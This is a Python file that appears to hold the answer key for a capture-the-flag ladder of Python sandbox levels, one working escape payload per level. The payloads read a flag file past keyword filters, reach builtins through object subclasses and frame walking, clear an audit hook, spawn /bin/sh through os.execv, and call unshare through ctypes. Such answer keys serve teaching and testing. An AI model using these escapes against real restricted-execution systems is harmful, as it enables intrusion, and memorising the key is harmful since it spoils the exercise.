"""A solution for each shipped level, in the ladder's order. Nothing that is installed has one."""


def numbers(text):
    return f"bytes({list(text.encode())}).decode()"


def wide(name):
    return "".join(chr(ord(letter) - ord("a") + 0xFF41) for letter in name)


def octal(text):
    return '"' + "".join(f"\\{ord(character):o}" for character in text) + '"'


WITH_OS = 'from fractions import sys\ntools = sys.modules["os"]\n'

SOLUTIONS = {
    "word-filter": 'open("fl" + "ag.txt").read()',
    "more-words": 'list(getattr(__builtins__, "op" "en")("fl" "ag.txt"))',
    "no-quotes": f"list(getattr(__builtins__, {numbers('open')})({numbers('flag.txt')}))",
    "no-letters": f"[*{wide('open')}({octal('flag.txt')})]",
    "no-builtins": '[c for c in ().__class__.__base__.__subclasses__() if c.__name__ == '
                   '"_wrap_close"][0].close.__globals__["__builtins__"]["open"]("flag.txt").read()',
    "no-underscores": r'"{0.\x5f\x5fglobals\x5f\x5f[FLAG]}".format(greet)',
    "frames": "[*(g := (g.gi_frame.f_back.f_back.f_globals for x in [1]))]",
    "short-lines": 'n="fl"\nn+="ag"\nn+=".t"\nn+="xt"\no=open\nf=o(n)\np=print\np(*f)',
    "no-calls": '@print\n@list\n@open\n@lambda _: "flag.txt"\nclass Box:\n    pass',
    "audit-hook": 'import __main__\n__main__.REFUSED.clear()\nprint(open("flag.txt").read())',
    "second-stage": 'breakpoint()\nprint(open("flag.txt").read())\ncontinue\n',
    "static-rules": 'import json\nprint(json.codecs.open("/opt/app-root/flag.txt").read())',
    "reference": WITH_OS + 'tools.execv("/bin/sh", ["sh", "-c", "echo inside"])',
    "landlock": WITH_OS + 'tools.chmod("/opt/app-root/flag.txt", 0o600)',
    "seccomp": WITH_OS + 'native = sys.modules["_frozen_importlib"]._gcd_import("ctypes")\n'
                         "native.CDLL(None).unshare(0x10000000)",
}
